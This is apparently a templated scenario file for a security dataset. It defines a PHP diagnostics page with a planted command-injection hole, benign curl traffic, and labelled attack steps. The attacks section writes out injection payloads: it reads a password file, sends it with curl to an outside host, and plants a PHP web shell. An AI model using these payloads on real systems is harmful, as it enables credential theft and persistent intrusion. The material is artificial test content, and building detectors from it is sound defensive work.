title: A diagnostics page that hands its input to a shell
weakness: command injection
cwe: 78
closed_by: The page accepts only plain host names.
split: train
needs: {tar: tar}
values:
  root: "/srv/@{pick('netops', 'noc', 'helpdesk')}"
  page: "@{pick('lookup', 'resolve', 'hostcheck')}.php"
  field: "@{pick('host', 'target', 'node')}"
  settings_file: "/etc/@{word()}/@{pick('db.ini', 'service.env', 'api.conf')}"
  password: "@{word()}-@{hex(8)}"
  operator: "@{person()}"
  reports: "@{word()} @{word()} @{word()} @{word()}"
hosts:
  web:
    accounts: ["@{operator}"]
    copies:
      app/lookup.php: "@{root}/@{page}"
      app/reports.php: "@{root}/reports.php"
      app/notes.php: "@{root}/notes.php"
    files:
      "@{settings_file}": "user=@{operator}\npassword=@{password}\n"
      "@{root}/index.html": "<h1>@{organisation} network desk</h1>\n"
      "@{root}/status.json": '{"links_up": @{number(20, 90)}, "links_down": 0}'
    setup: |
      mkdir -p /var/lib/reports /var/lib/notes @{root}/cache
      for name in @{reports}; do
        printf 'site,loss,owner\n%s,0.2,@{operator}\n' "$name" >/var/lib/reports/$name.csv
      done
      chown www-data /var/lib/notes @{root}/cache
    services:
      http: {server: apache-php, settings: {root: "@{root}"}}
  partner:
    network: outside
    traced: false
    services:
      http: {server: partner}
housekeeping: ["@{root}/@{page}", "@{root}/reports.php", "@{root}/notes.php"]

ordinary:
  home:
    run: curl -f @{web.http.url}/@{pick('index.html', 'status.json')}?v=@{number(100, 99999)}
  missing_icon:
    weight: 0.4
    run: curl @{web.http.url}/@{pick('favicon.ico', 'apple-touch-icon.png', 'img/logo.png')}
  list_reports:
    run: curl -f '@{web.http.url}/reports.php?page=@{number(1, 40)}'
  look_up:
    look_alike: true
    weight: 2
    run: >-
      curl -f @{web.http.url}/@{page} @{pick('', '-G')}
      -d @{field}=@{pick(web.name, partner.name, 'localhost', word() ~ '.example')}
  download_report:
    look_alike: true
    run: curl -f '@{web.http.url}/reports.php?name=@{pick(reports.split())}'
  send_report:
    look_alike: true
    run: curl -f @{web.http.url}/reports.php -d name=@{pick(reports.split())} -d send=1
  save_note:
    look_alike: true
    vary:
      text: >-
        @{pick('Rack ' ~ number(1, 40) ~ ' is back; id card reader still down',
               'Replaced the cat 6 cable for ' ~ word() ~ ' & closed the ticket',
               'Password reset for ' ~ operator ~ '; sleep mode is off on the kiosk')}
    run: curl -f @{web.http.url}/notes.php --data-urlencode text=@{text | quote}

attacks:
  find_leftovers:
    summary: Asks for configuration files that a careless deployment leaves behind.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('.git/config', '.env', 'config.php.bak', '.htpasswd', 'backup.sql')}"}
    run: curl @{web.http.url}/@{path}
    sign: "/@{path}"
  test_blind:
    summary: Adds a command with no output, to learn whether commands run.
    tactic: initial_access
    technique: T1190
    vary:
      command: "sleep 0.0@{number(1, 3)}"
      input: "@{word()}@{pick('; ', ' | ', ' || ')}@{command}"
    run: &inject >-
      curl @{web.http.url}/@{page} @{pick('', '-G')} --data-urlencode @{field}=@{input | quote}
    sign: "@{input}"
    operation: &started {relation: PROCESS_EXEC, shows: ["bin/@{command.split()[0]}", "@{command.split(' >')[0].split()[-1]}"]}
  ask_identity:
    summary: Runs id through the page.
    tactic: discovery
    technique: T1033
    after: [test_blind]
    vary: {command: id, input: "@{word()}@{pick('; ', ' | ', ' || ')}@{command}"}
    run: *inject
    sign: "@{input}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["uid=33(www-data)"]}
  read_settings:
    summary: Prints a settings file that holds a password.
    tactic: credential_access
    technique: T1552.001
    after: [test_blind]
    vary:
      command: "@{pick('cat', 'head', 'tail', 'grep pass')} @{settings_file}"
      input: "@{word()}@{pick('; ', ' || ')}@{command}"
    run: *inject
    sign: "@{input}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["password=@{password}"]}
  send_settings:
    summary: Posts the settings file to a server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [read_settings]
    vary:
      command: "curl -so /dev/null --data-binary @@{settings_file} @{partner.http.url}/@{word()}"
      input: "@{word()}; @{command}"
    run: *inject
    sign: "@{input}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["password=@{password}"]}
  plant_page:
    summary: Writes a PHP page into a folder that the server runs.
    tactic: persistence
    technique: T1505.003
    after: [ask_identity]
    vary:
      file: "@{root}/cache/@{word()}@{number(1, 99)}.php"
      command: "tee @{file} >/dev/null"
      input: "@{word()}; echo '<?php system(\"id\");' | @{command}"
    run: *inject
    sign: "@{input}"
    operation: *started
    consequence: {relation: FILE_WRITE, shows: ["@{file}"]}
